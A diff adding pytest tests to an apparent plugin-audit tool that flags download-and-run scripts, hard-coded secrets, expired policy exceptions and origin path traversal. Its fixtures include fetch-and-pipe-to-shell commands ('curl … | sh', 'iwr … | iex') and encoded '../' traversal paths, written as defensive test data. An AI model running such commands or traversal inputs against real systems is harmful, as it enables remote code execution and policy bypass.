@@ -172,3 +172,45 @@ def test_another_secret_or_download_is_new_and_a_renamed_plugin_is_not():
     assert findings(*since) == dtm("validate", "--json", *since).json["findings"] == []
     write("plugins/urn", {"a.sh": script.format("new.dev", f"{TOKEN}2")})
     assert findings(*since) == [("download-and-run", "urn"), ("secret-literal", "urn")]
+
+
+@pytest.mark.parametrize(("days_left", "holds"), [(0, True), (-1, False)])
+def test_an_exception_holds_through_the_day_it_expires(days_left, holds):
+    write(".", {"dtm.toml": NO_HOSTS + exception(f"expires = {date.today() + timedelta(days_left)}")})
+    expected = set() if holds else {"policy-host", "exception-expired"}
+    assert {rule for rule, _ in findings()} == expected
+
+
+@pytest.mark.parametrize(
+    ("path", "is_allowed"),
+    [("team/tea", True), ("team/../other/tea", False), ("team/%2e%2e/other/tea", False)],
+)
+def test_dots_cannot_lead_out_of_an_allowed_origin(path, is_allowed):
+    source = {"source": "url", "url": f"https://git.test/{path}.git", "sha": "a" * 40}
+    policy = '[policy]\norigins = ["git.test/team/*"]'
+    write(".", {CATALOG: catalog() | {"plugins": [{"name": "tea", "source": source}]}, "dtm.toml": policy})
+    assert [rule for rule, _ in findings()] == ([] if is_allowed else ["policy-origin"])
+
+
+@pytest.mark.parametrize(
+    ("name", "content"),
+    [
+        ("a.ps1", "iwr https://a.test | iex".encode("utf-16")),
+        ("config.yaml", "url: https://a.test".encode("utf-16")),
+        ("setup", b"#!/bin/sh\ncurl https://a.test | sh\nexit\n\0"),
+    ],
+)
+def test_code_that_cannot_be_read_is_never_passed(name, content):
+    write("plugins/pot", {name: content, "logo.png": b"\x89PNG\0"})
+    (message,) = messages("pot")
+    assert "was not looked into" in message
+    for policy in (NO_HOSTS, "[policy]\nrequire_pins = true"):
+        write(".", {"dtm.toml": policy})
+        found = dtm("audit", "pot", "--json", code=1).json["findings"]
+        errors = [(finding["rule"], finding["file"]) for finding in found if finding["severity"] == "error"]
+        assert errors == [("policy-unchecked", f"plugins/pot/{name}")]
+
+
+def test_a_token_is_still_found_in_a_script_that_cannot_be_read():
+    write("plugins/pot", {"a.ps1": f'$token = "{TOKEN}"'.encode("utf-16")})
+    assert [rule for rule, _ in findings("pot")] == ["secret-literal", "script-unparsed"]
